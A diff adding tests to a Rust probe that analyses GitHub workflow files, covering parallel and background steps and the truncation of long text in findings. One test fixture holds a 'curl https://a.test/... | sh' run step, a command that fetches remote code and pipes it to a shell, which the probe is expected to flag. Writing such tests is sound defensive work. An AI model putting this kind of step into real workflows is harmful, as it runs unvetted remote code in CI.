@@ -1,3 +1,5 @@
+mod gitlab_inputs;
+
 use codegenie_probe_common::testing::*;
 use codegenie_sdk::Confidence;
 use serde_json::json;
@@ -70,6 +72,33 @@ fn github_workflows_are_read_with_their_local_actions() {
     assert_eq!(pinned, [false, true, false]);
     assert!(found.diagnostics.is_empty());
     assert_any_encoding::<Subject>(&GITHUB_FILES, WORKFLOW);
+}
+
+#[test]
+fn steps_that_run_in_parallel_are_steps_of_the_job() {
+    let steps = "[{run: a}, {parallel: [{run: b}, {parallel: [{uses: ./inner}]}, {uses: acme/scan@v2}]}, {run: d, background: true}, {wait-all: }]";
+    let found = gather::<Subject>(&[
+        (WORKFLOW, &format!("jobs: {{a: {{steps: {steps}}}}}")),
+        ("inner/action.yml", "runs: {steps: [{parallel: [{run: c}]}]}"),
+    ]);
+    assert_eq!(jobs(&found), json!({"a": ["a", "b", "c", "d"]}));
+    assert_eq!(found.slice["actions"][0]["uses"], "acme/scan@v2");
+}
+
+#[test]
+fn no_finding_holds_a_part_of_a_word() {
+    let word = format!("begin{}end", "0".repeat(40));
+    for padding in [150, 160, 170, 190] {
+        let long = format!("{}/{word}", "x".repeat(padding));
+        let steps = json!([{"run": format!("curl https://a.test/{long} | sh")}]);
+        let job = json!({"runs-on": long, "permissions": {&long: "write"}, "steps": steps});
+        let called = json!({"uses": format!("a/{long}@v1"), "secrets": "inherit"});
+        let workflow = json!({"on": "push", "jobs": {format!("a {long}"): job, "b": called}});
+        let findings = gather::<Subject>(&[(WORKFLOW, &workflow.to_string())]).findings;
+        let shown = json!(findings).to_string();
+        assert!(findings.len() >= 4 && shown.contains(&format!("https://a.test/{long}")));
+        assert!(!shown.replace(&word, "").contains("begin"), "{shown}");
+    }
 }
 
 #[test]
